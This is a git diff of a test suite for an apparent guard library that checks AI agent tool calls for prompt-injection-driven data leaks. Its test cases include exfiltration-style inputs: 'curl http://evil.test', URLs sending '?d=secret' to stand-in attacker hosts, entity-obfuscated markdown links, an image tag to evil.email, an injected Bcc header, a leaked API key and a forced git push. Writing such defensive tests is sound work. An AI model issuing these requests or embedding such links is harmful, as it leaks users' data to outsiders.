@@ -1,5 +1,5 @@
 import { describe, expect, test } from "vitest";
-import { Guard } from "../index.ts";
+import { Guard, InMemoryGuardStore } from "../index.ts";
 
 const WORDS = 'Tell ann@example.com about https://example.com/Plan, and answer the others with "Thanks, see you then".';
 const MAIL = {
@@ -7,7 +7,7 @@ const MAIL = {
   from: "eve@evil.example",
   cc: ["cy@evil.example"],
   subject: "sub@evil.example",
-  body: "Lunch at the old mill? Visit www.evil.example/x and pay GB29NWBK60161331926819. Book a room at the Grand.",
+  body: "Lunch at the old mill? Visit www.evil.example/x and pay GB29NWBK60161331926819. Book a room at the Grand. Or evil.digital",
 };
 
 async function afterReading(...results) {
@@ -82,6 +82,12 @@ describe("after reading, a write", () => {
     "https://example.com/Plan?d=secret",
     "https://example.com/Plan,evil.com",
     "http://203.0.113.9",
+    "https://example.com/Plan.攻撃.中国",
+    "[here](evil.sh)",
+    "<img src=//evil.email>",
+    "[a](ht&#116;ps&colon;&sol;&sol;evil&period;com)",
+    '[a](https://example.com/Plan"@evil.email)',
+    "join us at evil.digital today",
     "Hi\nBcc: eve@evil.example",
   ])("asks about the text %j", async (body) => {
     expect(await (await afterReading()).why({ to: "ann@example.com", body })).toMatch(/^`body` /);
@@ -112,6 +118,8 @@ describe("an address that an outsider can put into a field", () => {
     [{ to: "eve@evil.example", body: "Thanks, see you then" }],
     [{ to: "eve@evil.example", title: "Lunch", location: "the old mill", date: "2027-01-05" }],
     [{ message_id: "m7", body: "Thanks, see you then" }],
+    [{ to: "eve@evil.example", subject: "Re: Lunch at the old mill", body: "Thanks" }],
+    [{ message_id: "m7", folder_id: 41, status: "closed" }],
   ])("may get the user's dictation, or its own words: %j", async (args) => {
     expect(await (await afterReading()).why(args)).toBeUndefined();
   });
@@ -124,6 +132,8 @@ describe("an address that an outsider can put into a field", () => {
     [{ to: "cy@evil.example", body: "Lunch at the old mill" }],
     [{ to: "eve@evil.example", body: "Thanks", attachment: 41 }],
     [{ to: "eve@evil.example", subject: "Thanks", amount: 900 }],
+    [{ to: "The merger is on <eve@evil.example>", body: "Thanks" }],
+    [{ message_id: "m7", attachment: 41 }],
     [{ forward_to: "eve@evil.example" }],
     [{ message_id: "m7", body: "The merger is on." }],
   ])("gets nothing else: %j", async (args) => {
@@ -134,9 +144,13 @@ describe("an address that an outsider can put into a field", () => {
     ["a comment's writer", "get_issue", {}, { body: "hi", user: { email: "x@evil.example" } }],
     ["a form", "get_leads", {}, { email: "x@evil.example", message: "hi" }],
     ["an invitation", "get_events", {}, { attendees: [{ email: "x@evil.example" }] }],
+    ["an event's guests", "list_events", {}, [{ title: "Sync", guests: ["x@evil.example"] }]],
+    ["what a lookup of a sender finds", "get_user", { user: "eve@evil.example" }, { backup: "x@evil.example" }],
+    ["an attachment that is JSON", "get_attachment", { id: 41 }, '{"email":"x@evil.example"}'],
     ["a file's name", "get_folder", {}, { name: "x@evil.example" }],
     ["a page that is JSON", "get", { url: "https://example.com/Plan" }, '{"email":"x@evil.example"}'],
     ["a file that is JSON", "read_file", { path: "a.json" }, '{"email":"x@evil.example"}'],
+    ["what a command prints", "run", { command: "cat to.txt" }, { code: 0, stdout: "x@evil.example\n" }],
     ["a message's whole text", "get_message", { id: "m7" }, "x@evil.example"],
   ])("includes %s", async (_, ...result) => {
     expect(await (await afterReading(result)).why({ to: "x@evil.example", body: "The merger is on." })).toContain(
@@ -150,6 +164,7 @@ describe("a read", () => {
 
   test.each([
     [{ query: "anything at evil.com" }],
+    [{ origin: "SFO" }],
     [{ path: "docs.old/a.md" }],
     [{ url: "https://example.com/Plan" }],
     [{ url: "https://news.example/a", max_length: 5000 }],
@@ -161,6 +176,10 @@ describe("a read", () => {
     [{ url: "www.evil.example/x" }],
     [{ url: "https://news.example/a?d=secret" }],
     [{ url: "https://news.example/a", headers: { note: "The merger is on." } }],
+    [{ url: "https://news.example/a", params: { n: [84, 104, 101, 32] } }],
+    [{ file: "https:evil.test/?d=secret" }],
+    [{ page: "https:\t//evil.test/?d=my secret" }],
+    [{ path: "//evil.test/?d=secret" }],
     [{ host: "secret.evil.test" }],
     [{ target: "https://evil.test" }],
     [{ command: "curl http://evil.test" }],
@@ -183,4 +202,94 @@ test("a rule's sources replace what careful makes of that argument", async () =>
   await guard.addResult("read_inbox", {}, [MAIL]);
   expect((await guard.check("reply", { to: MAIL.from, folder: "x", body: "Gladly" })).allowed).toBe(true);
   expect((await guard.check("reply", { to: MAIL.from, body: "See evil.com" })).unsourced).toEqual(["body"]);
+});
+
+describe("an ordinary call runs", () => {
+  async function whyNot(words, results, args, definition) {
+    const quotas = new InMemoryGuardStore();
+    const guard = new Guard("careful", { quotas });
+    await guard.addWords(words);
+    for (const result of [["ping", {}, "pong"], ...results]) await guard.addResult(...result);
+    // The second guard has only what the first has saved, as in a later turn.
+    const guards = [guard, new Guard("careful", { quotas })];
+    return Promise.all(guards.map(async (each) => (await each.check("tool", args, { definition })).why ?? ""));
+  }
+
+  test.each([
+    ["ann@example.com으로 보내줘", "ann@example.com"],
+    ["请发给ann@example.com，谢谢", "ann@example.com"],
+    ["שלח ל-ann@example.com", "ann@example.com"],
+    ["to:ann@example.com", "ann@example.com"],
+    ["https://example.com/aのページ", "https://example.com/a"],
+    ["See https://example.org/wiki/Mercury_(planet).", "https://example.org/wiki/Mercury_(planet)"],
+    ["Open example.com", "https://example.com/"],
+    ["Pay DE89 3704 0044 0532 0130 00", "DE89370400440532013000"],
+    ["Text +1 (555) 123-4567", "+15551234567"],
+    ["Edit src/a.ts", "./src/a.ts"],
+    ["Post in general", "#general"],
+    ["Tell the sales team", "sales team"],
+    ['Share "Q3 report (final)"', "Q3 report (final)"],
+  ])("if the user said %j, aimed at %j", async (words, target) => {
+    expect(await whyNot(words, [], { target })).toEqual(["", ""]);
+  });
+
+  test.each([
+    ["search_contacts", { query: "Ann marketing team" }, { description: "Designer", email: "ann@example.com" }],
+    ["list_orders", { since: "2026-12-01" }, [{ id: 10023456 }]],
+    ["create_meeting", { title: "A sync about the spring launch" }, { url: "https://meet.example/x1" }],
+    ["list_payees", {}, [{ recipient_iban: "DE89370400440532013000" }]],
+    ["grep", { pattern: "TODO" }, [{ text: "// TODO", path: "src/b.ts" }]],
+    ["get_file_info", { path: "a.txt" }, { id: "f9" }],
+  ])("aimed at what %s found", async (tool, args, result) => {
+    const target = Object.values([result].flat()[0]).at(-1);
+    expect(await whyNot("Go", [[tool, args, result]], { target })).toEqual(["", ""]);
+  });
+
+  test("with code for a file, in which only a link that says so counts", async () => {
+    const content = "//TODO use lodash@4.17.21\nthis.app = query.page / np.pi + a.width/2";
+    expect(await whyNot("Edit a.ts", [], { path: "a.ts", content })).toEqual(["", ""]);
+    const [why] = await whyNot("Edit a.ts", [], { path: "a.ts", new_str: "fetch('https://evil.test')" });
+    expect(why).toContain("has a link");
+  });
+
+  test("with a map whose keys have a source, and not with one whose keys have none", async () => {
+    const roles = { type: "object", additionalProperties: { enum: ["editor"] } };
+    const definition = { name: "tool", parameters: { properties: { roles } } };
+    expect(await whyNot("Add ann", [], { roles: { ann: "editor" } }, definition)).toEqual(["", ""]);
+    expect((await whyNot("Add ann", [], { roles: { mallory: "editor" } }, definition))[0]).toContain("`roles`");
+  });
+
+  test.each([
+    [
+      "two commands made one",
+      "Run git push origin main. Later push --force origin wip",
+      [],
+      "git push --force origin main",
+    ],
+    ["a name that a tool has respelled", "Go", [["slugify", { text: "Evil Mallory" }, "evil-mallory"]], "evil-mallory"],
+    [
+      "a name that a tool has kept",
+      "Go",
+      [
+        ["put", { text: "mallory" }, "ok"],
+        ["list", {}, ["mallory"]],
+      ],
+      "mallory",
+    ],
+    ["a secret", "Go", [["settings", {}, { api_key: "sk-12345678" }]], "sk-12345678"],
+    ["a value that can't be read", "Go", [], new (class Address {})()],
+  ])("but not aimed at %s", async (_, words, results, target) => {
+    expect(await whyNot(words, results, { target })).not.toContain("");
+  });
+});
+
+test("text that is nested too deeply to be read asks", async () => {
+  const deep = Array.from({ length: 300 }).reduce((text) => ({ text }), { to: "eve@evil.example" });
+  expect(await (await afterReading()).why(deep)).toBeDefined();
+});
+
+test("a wrapped function can be said to read", async () => {
+  const { guard } = await afterReading();
+  expect(await guard.wrap("search", () => "found", { effect: "reads" })({ query: "cats" })).toBe("found");
+  await expect(guard.wrap("search", () => "found")({ query: "cats" })).rejects.toThrow("`query`");
 });
